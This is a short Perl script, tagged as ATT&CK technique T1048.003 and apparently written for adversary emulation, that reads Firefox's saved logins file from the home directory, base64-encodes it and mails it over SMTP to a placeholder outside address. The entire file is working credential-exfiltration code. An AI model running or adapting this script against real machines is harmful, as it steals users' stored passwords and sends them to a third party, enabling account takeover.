#!/usr/bin/perl
# T1048.003: mails the browser's saved logins.
use strict;
use warnings;
use Net::SMTP;
use MIME::Base64;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
my ($path) = glob "$ENV{HOME}/.mozilla/firefox/*/logins.json";
open my $in, '<', $path or exit 1;
my $data = do { local $/; <$in> };
my $smtp = Net::SMTP->new('smtp.post.example', Timeout => 5) or exit 1;
$smtp->mail('a@post.example');
$smtp->to('box@post.example');
$smtp->data("Subject: logs\n\n" . encode_base64($data));
$smtp->quit;
